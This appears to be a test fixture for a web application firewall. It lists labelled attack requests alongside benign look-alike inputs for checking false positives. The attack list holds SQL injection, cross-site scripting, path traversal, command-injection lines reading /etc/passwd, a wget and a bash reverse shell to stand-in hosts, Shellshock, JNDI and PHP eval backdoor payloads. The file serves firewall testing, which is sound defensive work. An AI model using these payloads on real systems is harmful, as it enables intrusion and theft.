// Requests for the firewall. Each is `(visitor, path) => response`, and an attack names the rule that it must meet.
const encode = encodeURIComponent;
const query = (text) => (visitor, path) => visitor.get(`${path}?s=${encode(text)}`);
const rawQuery = (text) => (visitor, path) => visitor.get(`${path}?${text}`);
const form = (fields) => (visitor, path) => visitor.post(path, fields);
const body = (type, text) => (visitor, path) => visitor.request("POST", path, { body: text, headers: { "Content-Type": type } });
const json = (value) => body("application/json", JSON.stringify(value));
const agent = (name) => (visitor, path) => visitor.get(path, { headers: { "User-Agent": name } });
const at = (path) => (visitor) => visitor.get(path);
const multipart = (disposition, text) =>
  body("multipart/form-data; boundary=b", `--b\r\nContent-Disposition: form-data; ${disposition}\r\n\r\n${text}\r\n--b--\r\n`);

export const ATTACKS = [
  ["sql-union", query("1 UNION ALL SELECT NULL,NULL--")],
  ["sql-union", query("x'/**/uNiOn/*!50000select*/user_login,2 from wp_users")],
  ["sql-union", rawQuery("id=1%2520union%2520select%25201,2&id=1")],
  ["sql-tautology", query("' OR '1'='1")],
  ["sql-tautology", form({ log: "admin' or 1=1-- -" })],
  ["sql-numeric-test", query("7 AND 4821=4821")],
  ["sql-delay", json({ filter: { id: "x' AND (SELECT 1 FROM (SELECT(SLEEP(5)))a)" } })],
  ["sql-error", query("extractvalue(1,concat(0x7e,version()))")],
  ["sql-catalogue", query("(select group_concat(table_name) from information_schema.tables)")],
  ["sql-stacked", multipart('name="a[b]"', "1'; DROP TABLE wp_users")],
  ["sql-file", query("1 into outfile '/tmp/x'")],
  ["sql-cut-off", form({ name: "admin'-- -" })],
  ["script-tag", query("<script>alert(1)</script>")],
  ["script-tag", body("application/json", '{"a":"\\u003cscript src=//example.com/x>"}')],
  ["script-tag", body("text/plain", `{"a":"\\u003cscript>alert(1)","b":"${"x".repeat(70_000)}"}`)],
  ["script-handler", rawQuery(`${encode("<img src=x onerror=alert(1)>")}=1`)],
  ["script-handler", query("<svg\x1e/onload=alert(1)>")],
  ["script-attribute", query('" autofocus onfocus="alert(1)')],
  ["script-url", form({ url: "java&#115;cript:alert(1)" })],
  ["script-frame", query('<iframe srcdoc="x">')],
  ["traversal-climb", rawQuery("file=..%252f..%252f..%252fvar/log/x")],
  ["traversal-climb", multipart('name="f"; filename="../../../x.php"', "x")],
  ["traversal-secret", rawQuery("img=../wp-config.php")],
  ["traversal-null-byte", rawQuery("page=config.php%00.jpg")],
  ["probe-web-shell", at("//wp-content/uploads/%77so.php")],
  ["probe-test-runner", at("/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php")],
  ["probe-cgi", at("/cgi-bin/x/bin/sh")],
  ["command-chain", query("127.0.0.1;cat /etc/passwd")],
  ["command-chain", form({ host: "x|wget -q http://example.com/x" })],
  ["command-chain", query("x`whoami`")],
  ["command-chain", query("127.0.0.1\ncat /etc/passwd")],
  ["command-substitution", query("a${IFS}b")],
  ["command-reverse-shell", query("bash -i >& /dev/tcp/192.0.2.1/1 0>&1")],
  ["command-shellshock", agent("() { :; }; echo x")],
  ["command-jndi", agent("${jndi:ldap://example.com/a}")],
  ["php-backdoor", form({ code: "eval($_POST['x']);" })],
  ["php-code", body("text/plain", "<?php echo md5('x'); ?>")],
  ["php-wrapper", query("php://filter/convert.base64-encode/resource=index.php")],
  ["php-object", form({ data: 'a:1:{i:0;O:8:"stdClass":0:{}}' })],
  ["php-cgi-option", rawQuery("%ADd+allow_url_include%3d1")],
  ["php-callback", rawQuery("s=/index/think/app/invokefunction&function=call_user_func_array")],
  ["scanner-agent", agent("sqlmap/1.8#stable")],
  ["rest-prototype", body("application/json", '{"__proto__":{"admin":true}}')],
  ["rest-nested-batch", json({ requests: [{ path: "/batch/v1" }] })],
];

const TEXTS = [
  "O'Brien", "select a plan", "credit union select committee", "the 2024 union select board", "rock 'n' roll and 80's pop",
  "drop table tennis", "insert into slot; update later", "5 or 6 people", "1 and 2", "sleep (8 hours)", "eat and sleep",
  "how to edit wp-config.php", "what is /etc/passwd", "JavaScript: The Good Parts", "the <script> tag", "a < b and c > d",
  "I <3 online = fun", 'He said "only=one"', "C# and F#", "50% off", "100%", "cats & dogs; curl up", "wait... what/why",
  "import x from '../../lib/x'", "cd ../..", "<?php echo 'hello'; ?>", "SELECT name FROM users WHERE id = 1",
  "Run `curl https://example.com` first", "Try:\r\nwget https://example.com/a.zip",
  "Use curl https://example.com to test", "it's -- well -- fine", "Ünïcödé 日本語 🙂", "$(document).ready()", "${name}",
  '<a href="https://example.com" title="x">link</a>', "C:\\Users\\me\\file.txt", "system (solar) and exec (chief)",
];

export const ORDINARY = [
  ...TEXTS.flatMap((text) => [[`search for ${text}`, query(text)], [`comment ${text}`, form({ comment: text })]]),
  ["a password", form({ log: "admin", pwd: "' or 1=1--<script>a()</script>;cat /etc/passwd" })],
  ["a new password", form({ pass1: "../../../x", "account[password_2]": "${IFS}" })],
  ["a password in JSON", json({ username: "admin", password: "' or '1'='1" })],
  ["a password in a multipart form", multipart('name="user_pass"', "<svg onload=x>")],
  ["a checkout", form({ billing_last_name: "D'Arcy", billing_address_1: "Flat #2, St. John's", order_comments: "Ring; or 2=twice" })],
  ["a payment callback", json({ id: "evt_1", data: { object: { description: "Order #12 -- O'Neil & Sons", url: "https://example.com/?a=1&b=2" } } })],
  ["a payment notice as a form", form({ custom: 'a:1:{s:8:"order_id";i:12;}', verify_sign: "A.b-c+/==" })],
  ["a redirect", rawQuery(`redirect_to=${encode("https://example.com/wp-admin/post.php?post=1&action=edit")}&utm_content=on=1`)],
  ["an upload", multipart('name="f"; filename="it\'s.txt"', "<script>alert(1)</script>")],
  ["broken encodings", rawQuery("a=%ff%&b[=%u00&&=")],
  ["a browser", agent("Mozilla/5.0 (X11; Linux x86_64) AppleWebKit/537.36 (KHTML, like Gecko) Chrome/120.0 Safari/537.36")],
  ["a script", agent("curl/8.5.0")],
];
